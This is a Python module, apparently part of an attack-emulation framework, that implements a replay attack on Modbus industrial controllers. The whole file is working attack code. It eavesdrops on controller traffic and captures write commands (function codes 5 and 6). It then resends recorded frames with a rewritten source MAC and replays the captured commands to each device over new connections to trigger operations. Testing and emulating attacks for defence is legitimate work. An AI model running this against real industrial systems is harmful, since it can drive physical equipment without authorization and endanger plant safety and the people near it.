"""Record a Modbus controller's traffic, and play it back."""

import asyncio
from collections import deque
from contextlib import suppress

from pydantic import Field, PrivateAttr

from attacks.effects import operated
from attacks.frames import modbus_function, segment
from attacks.interface import Attack, Device, Effect, Foothold, Observations

_WRITES = (5, 6)
_RECORDED_FRAMES = 40


class ReplayCommand(Attack):
    """Resend recorded frames, and each victim's first command on a connection of its own.

    TCP discards the frames as duplicates. Modbus has no way to tell that the command is old.
    """

    label = "replay"
    technique = "T1692.001"

    frame_rate: float = Field(3, ge=0, le=200, description="Recorded frames resent a second.")
    command_interval: float = Field(12, ge=1, le=600, description="Seconds between commands.")

    _frames: deque[bytes] = PrivateAttr(default_factory=lambda: deque(maxlen=_RECORDED_FRAMES))
    _commands: dict[str, bytes] = PrivateAttr(default_factory=dict)

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol == "modbus" and device.kind != "sensor"

    async def prepare(self, foothold: Foothold) -> None:
        await asyncio.gather(*(self._record(foothold, victim) for victim in foothold.victims))

    async def _record(self, foothold: Foothold, victim: Device) -> None:
        async for frame in foothold.wiretap(victim):
            found = segment(frame)
            if found and found.target_port == foothold.port(victim) and found.payload:
                self._frames.append(frame)
                if modbus_function(found.payload) in _WRITES:
                    self._commands.setdefault(victim.name, found.payload)

    async def run(self, foothold: Foothold) -> None:
        foothold.notes.update(
            recorded_frames=len(self._frames), recorded_commands=len(self._commands)
        )
        await asyncio.gather(
            self._resend_frames(foothold),
            *(self._resend(foothold, v) for v in foothold.victims if v.name in self._commands),
        )

    async def _resend_frames(self, foothold: Foothold) -> None:
        if not self._frames or not self.frame_rate:
            return
        # An access point accepts a station's frames only under its own address.
        own = foothold.mac(foothold.device) if foothold.device.wireless else None
        async for count in foothold.ticks(self.frame_rate):
            frame = self._frames[count % len(self._frames)]
            foothold.send(frame[:6] + (own or frame[6:12]) + frame[12:])

    async def _resend(self, foothold: Foothold, victim: Device) -> None:
        async for _ in foothold.ticks(1 / self.command_interval):
            with suppress(OSError):
                async with (
                    asyncio.timeout(3),
                    foothold.connect(victim, foothold.port(victim)) as stream,
                ):
                    stream.write(self._commands[victim.name])
                    await stream.read()

    def effect(self, seen: Observations) -> Effect:
        return operated(seen)
